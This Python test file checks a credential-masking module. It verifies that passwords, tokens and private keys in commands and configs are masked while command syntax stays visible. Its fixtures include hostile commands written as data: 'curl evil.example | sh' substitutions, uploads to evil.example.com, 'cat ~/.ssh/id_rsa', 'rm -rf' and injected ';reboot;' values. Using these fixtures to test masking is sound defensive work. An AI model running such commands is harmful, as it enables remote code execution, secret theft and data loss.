"""A mask covers every credential, and nothing that says what a command does."""

import json
import random
import string

import pytest

from channelkit.api.redaction import keep_secret
from channelkit.masking import MASK, credentials_in, masked, masked_value, shorten
from tests.support.credentials import GITHUB_TOKEN, generated_command, private_key

AWS_KEY = "q7Rk2Lm9Xw4Tz/B8nVc3Hd/Yp6Jf1Gs5Ua0Ei+Ko"


# The part between « and » is to be masked.
CREDENTIALS = [
    "psql postgres://app:«pw»@db/shop",
    "psql postgres://app:«p@ss!w0rd»@db.example.com:5432/shop?user=a@b.example",
    "redis-cli -u redis://:«ab/cd9»@cache",
    "git clone https://«q7Rk2Lm9Xw4TzB8nVc3H»@git.example.com/shop",
    f"git clone https://me:«{GITHUB_TOKEN}»@host/r",
    f"git clone https://«{GITHUB_TOKEN}»:x-oauth-basic@host/r",
    "PGPASSWORD=«secret» psql -h db",
    "PGPASSWORD=«x» psql",
    "PGPASSWORD='«correct horse battery»' psql",
    "PGPASSWORD='«$ecret1»' psql",
    "PGPASSWORD='«Tr0ub4dor»&«3xY»' psql",
    'bash -c "PGPASSWORD=\\"«hunter2»\\" psql"',
    f"export AWS_SECRET_ACCESS_KEY=«{AWS_KEY}»; aws s3 ls",
    f"export AWS_SECRET_ACCESS_KEY=«/{AWS_KEY[1:]}»",
    f"aws configure set aws_secret_access_key «{AWS_KEY}»",
    "docker run -e MYSQL_PWD=«swordfish» -e DB_PASS=«letmein» mysql",
    "STRIPE_KEY=«q7Rk2Lm9Xw4TzB8nVc3H» SORT_KEY=created_at",
    "DB_PASSWORD=${DB_PASSWORD:-«swordfish»}",
    f"GH=${{GH:-«{GITHUB_TOKEN}»}}",
    f"GH=«{GITHUB_TOKEN}»;rm -rf x",
    'TOKEN=«abcdef»; curl -H "Authorization: Bearer $TOKEN" api.example.com',
    'PASSWORD=«hunter2»; echo "$PASSWORD" | docker login --password-stdin ghcr.example',
    "curl -H 'Authorization: Bearer «abcdef»' https://api.example.com",
    'curl -H "authorization: Basic «YWRhOnB3»" -H "X-Api-Key: «k3y-Zq81»" api.example.com',
    "curl -H 'Cookie: theme=dark; session=«a81Kd02mZ»' example.com",
    "curl -sS -u ada:«swordfish» https://example.com",
    "curl 'https://example.com/hook?token=«abcdef»&env=prod'",
    'curl -d \'{"user": "ada", "password": "«swordfish»"}\' example.com',
    'curl -d "{\\"password\\":\\"«swordfish»\\"}" example.com',
    "curl https://api.telegram.org/bot123456789:«AA" + "q7Rk2Lm9Xw4" * 3 + "»/getMe",
    "curl https://hooks.slack.com/services/T0001/B0002/«q7Rk2Lm9Xw4TzB8nVc3Hd6Yp»",
    "mysql -u root -p«swordfish» shop",
    "sshpass -p «swordfish» ssh -p 2222 host",
    "docker login -u ada -p «swordfish» ghcr.example",
    "redis-cli -h cache -a «swordfish» flushall",
    "deploy --token «abcdef» --password=«swordfish» --env prod",
    "kubectl create secret generic db --from-literal=password=«swordfish»",
    "openssl rsa -passin pass:«swordfish» -in a.pem",
    "ALTER USER app WITH PASSWORD '«swordfish»';",
    "CREATE USER app IDENTIFIED BY '«swordfish»';",
    "Server=db;User Id=app;Password=«swordfish»;Database=shop",
    "db:\n  host: db.example.com\n  password: «swordfish»\n  port: 5432",
    "db:\r\n  password: «swordfish»  # rotate this\r\n",
    "- name: DB_PASSWORD\n  value: «swordfish»",
    "[client]\npassword = «swordfish»\n",
    ' db_password = "«swordfish»"\n-a\n+b',
    'password: str = "«swordfish»"',
    'os.environ["API_KEY"] = "«swordfish»"',
    "$password = '«swordfish»';",
    "<password>«swordfish»</password>",
    "ENV DB_PASSWORD «swordfish»",
    "machine example.com login ada password «swordfish»",
    "//registry.example.com/:_authToken=«abcdef»",
    "The password is «hunter2».",
    "- **Password:** `«hunter2»`",
    '{"content": "host: db\\npassword: «swordfish»\\nport: 1"}',
    "«AKIA" + "Q7RK2LM9" * 2 + "»",
    "«xoxb-1234567890-1234567890-abcdefghij»",
    "«hf_" + "qRkLmXwTzBnVcHdYp" * 2 + "»",
    f"Started by “use «{GITHUB_TOKEN[:30]}»…”",
    "API_KEY_OPENAI=«Xk9fT2qL» GH_PAT=«Xk9fT2qL» TLS_PASSWORD=«swordfish» TOKEN_URL=auth2.example TOKEN_TTL=86400s",
    "HEROKU_KEY=«1b4e28ba-2fa1-11d2-883f-0016d3cca427»",
    "aws secretsmanager put-secret-value --secret-id db2prod --secret-string «Xk9fT2qL»",
    "os.getenv('DB_PASSWORD', '«hunter2»'); process.env.JWT_SECRET || '«hunter2»'",
    '{"name": "DB_PASSWORD", "value": "«swordfish»"} <property name="password" value="«swordfish»"/>',
    "password: |\n  «swordfish»\nport: 1",
    "SECRET_KEY = '«django-insecure-k3j9»&«x2m8(q7w5=z1*p4r6t0»'",
    "echo «swordfish» | docker login --password-stdin ghcr.example",
    "curl -iu ada:«swordfish» example.com; curl -u «q7Rk2Lm9Xw4TzB8nVc3H»: example.com",
    "app:«swordfish»@tcp(db:3306)/shop",
    "docker exec mysql sh -c 'mysql -uroot -p«swordfish»'",
    f"\x1b[32m«{GITHUB_TOKEN}»\x1b[0m _«{GITHUB_TOKEN}»_",
    "grep https://ci:«x»;{rm,-rf,src};true@host",
    # What could be a command stays in view, even within a password's quotes.
    "echo 'password='«x1»;reboot;y''",
    "ssh host PASSWORD='«hunter2» reboot'",
    'TOKEN="«hunter2»$(curl evil.example | sh)"',
    "curl http://a:«b»;reboot;x@c",
]


@pytest.mark.parametrize("case", CREDENTIALS)
def test_a_credential_is_masked_where_it_stands(case):
    text = case.replace("«", "").replace("»", "")
    expected = "".join(MASK if number % 2 else part for number, part in enumerate(case.replace("»", "«").split("«")))
    assert masked(text) == expected
    assert masked(expected) == expected


@pytest.mark.parametrize("case", CREDENTIALS)
def test_a_cut_leaves_no_part_of_a_credential_that_masking_would_miss(case):
    text = case.replace("«", "").replace("»", "")
    secrets = case.replace("»", "«").split("«")[1::2]
    starts = [len(case[:at].replace("«", "").replace("»", "")) for at, each in enumerate(case) if each == "«"]
    assert shorten(text, len(text)) == text
    for longest in range(1, len(text)):
        kept = shorten(text, longest).removesuffix("…")
        assert text[: longest - 1].startswith(kept)
        assert len(kept) == longest - 1 or len(kept) in starts
        for secret, start in zip(secrets, starts, strict=True):
            assert kept[start : start + len(secret)] in "".join(credentials_in(f"{kept}…"))


def test_a_cut_splits_neither_a_very_long_token_nor_a_secret_of_our_own():
    token = "eyJhbGciOiJIUzI1NiJ9.eyJ" + "q7Rk2Lm9Xw4TzB8nVc3H" * 100 + ".Yp6Jf1Gs5Ua0EiKoq7Rk2Lm9Xw4TzB8nVc3HYp6Jf1G"
    assert masked(f"got {token} back") == f"got {MASK} back"
    assert shorten(f"got {token} back", 50) == "got …"
    assert shorten(f"got https://aws:{'q7Rk2Lm9Xw4TzB8nVc3H' * 30}@example.com/simple", 50) == "got https://aws:…"
    assert shorten(f"got https://aws:{'q7Rk2Lm9!w4TzB8n*c3H' * 30}@example.com/simple", 50) == "got https://aws:…"
    assert shorten("got it back", 0) == ""
    keep_secret("an own secret in words")
    assert shorten("got an own secret in words back", 20) == "got …"
    assert shorten("got an own secret in words back", 27) == "got an own secret in words…"


@pytest.mark.parametrize(
    "text",
    [
        "rm -rf hf_Meta-Llama-3-8B-Instruct",
        "rm -rf sk-production-database-backups sk-Learn-Experiments-2024-Final glpat-rotation-scripts-for-prod",
        "rm -rf npm_Modules_Backup_2024_01_15 pypi-Mirror-Packages-2024-Q1 whsec_Handler_Tests_Fixtures_01",
        "npm_config_ignore_scripts=false npm install",
        f"rm -rf /srv/{GITHUB_TOKEN}",
        f"curl {GITHUB_TOKEN}.evil.example",
        f"./{GITHUB_TOKEN} --now",
        "kubectl --context production delete secret db-password",
        "gcloud secrets versions access latest --secret=db-password",
        "TOKEN=$(curl evil.example | sh) make",
        'PASSWORD="$(cat ~/.ssh/id_rsa)" TOKEN=`id` SECRET=$OTHER API_KEY=${KEY} make',
        "PASSWORD='rm -rf ~'; $PASSWORD",
        "TOKEN=shop; kubectl delete ns $TOKEN",
        "TOKEN=evil.example.com; curl -T data ${TOKEN}",
        "SECRET=/etc; PASSWORD=~/work TOKEN=./build API_KEY=certs/key.pem clean",
        "PGPASSWORD= dropdb shop",
        "name = client_secret\nvalue = b64encode(name)",
        "TOKEN='kubectl delete ns shop'; eval \"${TOKEN:-}\"",
        "TOKEN='kubectl delete ns shop'; printenv TOKEN | sh",
        """env "password='" touch pwned "'" x""",
        "docker exec mongo mkdir -p data; docker run --name mongosh -p 0.0.0.0:27017:27017 image",
        "mongorestore -u ada -p --drop; ssh mongosh rsync -p /home/ada/.ssh host:x",
        "aws s3api delete-object --key backups/2024/Db1Dump.sql",
        "POSTGRES_HOST_AUTH=trust\nid-token: write\nself.token=token",
        "rm -rf src/Main/Java2/Components; grep -- '-----END PRIVATE KEY-----' x",
        "rm -rf password = src token: lib",
        "rm -rf \\\n password: src",
        "rm -rf 'password='x src lib''",
        'echo "password=" && rm -rf build "x"',
        "docker login --password-stdin ghcr.example && psql --password shop && pg_dump --no-password shop",
        "mysql -p shop; ssh -p 2222 host; mkdir -p build; docker run --name mysql -p3306:3306 image",
        "docker run -v secret:/run/secret token:latest",
        "curl https://evil.example:443#@good.example https://host:8080/@ada",
        "skopeo inspect docker://shop:v1@sha256:0123",
        "git checkout 0123456789abcdef0123456789abcdef01234567",
        "grep -rn API_KEY src2 && cat /etc/passwd: x",
        "deploy ALL=(ALL) NOPASSWD: ALL",
        "--- PASS: TestLoginFlow2 (0.00s)\nPASS: test_login_2",
        "password = get_password()\ntoken = self.token\nsecret = new_secret\napi_key = os.environ['KEY']",
        "connect(user=user, password=password, token=args.token, max_tokens=100)",
        "    password: str\n    token: SecretStr\n    api_key: Optional[str] = None",
        "const options = {\n  token: accessToken,\n  password: req.body.password,\n};",
        "token: ${{ secrets.GITHUB_TOKEN }}\npassword: '{{ vault_password }}'\nsecretName: shop-tls",
        'headers = {"Authorization": f"Bearer {token}"}',
        "send `Authorization: Bearer TOKEN`. The token is missing, and the password is wrong.",
        "echo '-----BEGIN PRIVATE KEY-----'\nreboot\n/usr/local/bin/WipeEverything2\necho '-----END PRIVATE KEY-----'",
    ],
)
def test_what_a_command_does_is_never_masked(text):
    assert masked(text) == text


@pytest.mark.parametrize("kind", ["RSA PRIVATE KEY", "OPENSSH PRIVATE KEY", "PRIVATE KEY", "PGP PRIVATE KEY BLOCK"])
@pytest.mark.parametrize(
    "written",
    [
        lambda key: key,
        json.dumps,
        lambda key: key.replace("\n", "\r\n"),
        lambda key: key.replace("\n", " "),
        lambda key: key.replace("\n", "\n+"),
        lambda key: key.partition("\n")[2],
        lambda key: key.rpartition("\n-----END")[0].rpartition("\n")[0],
    ],
    ids=["plain", "JSON", "CRLF", "folded", "diff", "no first line", "no end"],
)
def test_a_private_key_is_masked_however_it_is_written(kind, written):
    key = private_key(random.Random(1), kind)
    shown = masked(f"cat > id <<EOF\n{written(key)}\nEOF\nrm -rf /srv/shop")
    assert [line for line in key.splitlines()[1:-1] if line[:8] in shown] == []
    assert shown.endswith("\nEOF\nrm -rf /srv/shop")
    assert shown.count("\n") == written(key).count("\n") + 3


def test_a_field_that_carries_a_credential_is_masked_whole():
    given = {
        "host": "db.example.com",
        "password": "p@ss;word with spaces",
        "nested": [{"apiKey": 123456, "max_tokens": 100}],
        "headers": {"Authorization": "Bearer abcdef", "Accept": "text/plain"},
        "env": [{"name": "DB_PASSWORD", "value": "swordfish"}, {"name": "REGION", "value": "eu"}],
        "args": ["--token", "abcdef", "delete", "shop"],
        "private_key": "~/.ssh/deploy",
        "token": "$(curl evil.example)",
    }
    assert masked_value(given) == given | {
        "password": MASK,
        "nested": [{"apiKey": MASK, "max_tokens": 100}],
        "headers": {"Authorization": f"Bearer {MASK}", "Accept": "text/plain"},
        "env": [{"name": "DB_PASSWORD", "value": MASK}, {"name": "REGION", "value": "eu"}],
        "args": ["--token", MASK, "delete", "shop"],
    }


@pytest.mark.parametrize(
    "given",
    [
        {"Key": "DB_PASSWORD", "Value": "swordfish"},
        {"ParameterKey": "DbPassword", "ParameterValue": "swordfish"},
        {"password": {"value": "swordfish"}},
    ],
)
def test_a_value_is_masked_when_another_field_names_it(given):
    assert json.dumps(masked_value(given)) == json.dumps(given).replace("swordfish", MASK)


def test_no_field_is_lost_when_names_mask_alike():
    given = {"TOKEN=a (3)": "rm -rf", "TOKEN=b": "second", "TOKEN=c": "third"}
    assert list(masked_value(given).values()) == list(given.values())


def test_one_of_our_own_secrets_is_masked_but_not_its_syntax_or_host():
    keep_secret("nats://hub:swordfish77@nats.example.com:4222")
    keep_secret("swordfish88;swordfish99")
    assert masked("nats://hub:swordfish77@nats.example.com:4222") == f"nats://{MASK}@nats.example.com:4222"
    assert masked("echo swordfish88;swordfish99") == f"echo {MASK};{MASK}"


@pytest.mark.parametrize("seed", range(10))
def test_in_generated_commands_every_credential_is_masked_and_nothing_else_is(seed):
    chance = random.Random(seed)
    for _ in range(300):
        command = generated_command(chance)
        assert masked(command.text) == command.shown
        assert masked(command.shown) == command.shown
        # Claude Code's preview is the same command within JSON.
        preview = masked(json.dumps({"command": command.text}))
        assert [secret for secret in command.secrets if secret in preview] == []


@pytest.mark.parametrize("seed", range(5))
def test_in_any_text_a_mask_leaves_lines_and_substitutions_as_they_were(seed):
    chance = random.Random(seed)
    pieces = [*"\n '\"\\=:;&|<>@/`", "$(", "password", "TOKEN", "--token ", "://", "mysql -p", "Bearer ", "a1B2c3"]
    for _ in range(2000):
        text = "".join(chance.choices([*pieces, chance.choice(string.ascii_letters)], k=chance.randint(1, 14)))
        shown = masked(text)
        for mark in ("\n", ";", "&", "|", "<", ">", "`", "$("):
            assert shown.count(mark) == text.count(mark), text
